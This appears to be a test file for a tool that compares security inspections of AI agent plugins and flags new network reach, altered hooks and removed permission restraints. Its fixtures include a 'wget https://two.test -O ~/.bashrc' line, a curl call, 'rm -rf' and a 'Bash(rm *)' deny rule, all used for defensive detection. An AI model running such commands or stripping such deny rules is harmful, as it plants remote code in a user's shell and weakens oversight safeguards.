import { describe, expect, it } from "vitest";
import { hookPlugin, hooksFile, inspected, plugin, skillWith } from "@/test/inspection";
import { compareInspections } from ".";

const compare = async (before, after) => compareInspections(await inspected(before), await inspected(after));
const withHooks = (...handlers) => plugin({ "hooks/hooks.json": hooksFile(handlers) });
const guarded = (files = {}) =>
  hookPlugin('sh "${CLAUDE_PLUGIN_ROOT}/a.sh"', {
    "a.sh": '. "${0%/*}/b.sh"; grep -f "${0%/*}/rules.txt"',
    "b.sh": "curl https://one.test",
    "rules.txt": "rm -rf",
    ...files,
  });
const kindsAltered = ({ altered }) => altered.map(({ after }) => after.kind);

describe("compareInspections", () => {
  it("shows everything in a first version as added", async () => {
    const inspection = await inspected(guarded());
    const changes = compareInspections(undefined, inspection);
    expect(changes.added).toEqual(inspection.items);
    expect(changes.newReach.hosts).toEqual(["one.test"]);
  });

  it("shows nothing for new prose, a new version number or moved lines", async () => {
    const moved = `\n\n${JSON.stringify(guarded()["hooks/hooks.json"])}`;
    const manifest = { name: "kit", version: "2.0.0" };
    const after = guarded({
      "README.md": "Hello.",
      "hooks/hooks.json": moved,
      ".claude-plugin/plugin.json": manifest,
    });
    expect(await compare(guarded(), after)).toMatchObject({
      added: [],
      altered: [],
      removed: [],
      removedRestraints: [],
    });
  });

  it("shows a hook as altered when only its second script changes", async () => {
    const changes = await compare(guarded(), guarded({ "b.sh": "wget https://two.test -O ~/.bashrc" }));
    expect(kindsAltered(changes)).toContain("hook");
    expect(changes.newReach).toMatchObject({ hosts: ["two.test"], programs: ["wget"], paths: ["~/.bashrc"] });
  });

  it("shows a hook as altered when a file that it reads changes", async () => {
    expect(kindsAltered(await compare(guarded(), guarded({ "rules.txt": "" })))).toContain("hook");
  });

  it.each([
    ["a hook's timeout", (n) => withHooks({ command: "id", timeout: n })],
    [
      "a server's header",
      (n) => plugin({ ".mcp.json": { a: { type: "http", url: "https://a.test", headers: { A: `${n}` } } } }),
    ],
    ["a setting beside a key with no name", (n) => plugin({ "config/tool.json": { "": 1, level: n } })],
    [
      "a language server's environment",
      (n) => plugin({ ".lsp.json": { go: { command: "gopls", env: { A: `${n}` } } } }),
    ],
    [
      "a locked dependency",
      (n) => plugin({ "package.json": { name: "a" }, "package-lock.json": { packages: { a: n } } }),
    ],
  ])("sees a change of %s", async (_name, filesWith) => {
    const changes = await compare(filesWith(1), filesWith(2));
    expect(changes).toMatchObject({ added: [], removed: [], unchanged: [] });
    expect(changes.altered).not.toEqual([]);
  });

  it("does not take a hook inserted before another for a change of both", async () => {
    const changes = await compare(
      withHooks({ command: "id" }),
      withHooks({ command: "date" }, { command: "id" }),
    );
    expect(changes).toMatchObject({
      added: [{ command: "date" }],
      altered: [],
      removed: [],
      removedRestraints: [],
    });
  });

  it("shows a removed guard as a removed item and a removed restraint", async () => {
    const changes = await compare(withHooks({ command: "id" }), plugin());
    expect(changes).toMatchObject({
      removed: [{ kind: "hook" }],
      removedRestraints: [{ path: "hooks/hooks.json" }],
    });
  });

  it("shows a removed deny rule, and a widened tool limit", async () => {
    const project = (deny, tools) => ({
      ".claude/settings.json": { permissions: { deny } },
      ".claude/agents/deploy.md": skillWith(`tools: ${tools}\n`),
    });
    const changes = await compare(
      project(["Bash(rm *)", "WebFetch"], "Read"),
      project(["WebFetch"], "Read, Bash"),
    );
    expect(changes.removedRestraints.map(({ what }) => what).sort()).toEqual([
      "A permission rule denies shell(rm *)",
      "The agent deploy may use only: read",
    ]);
  });
});
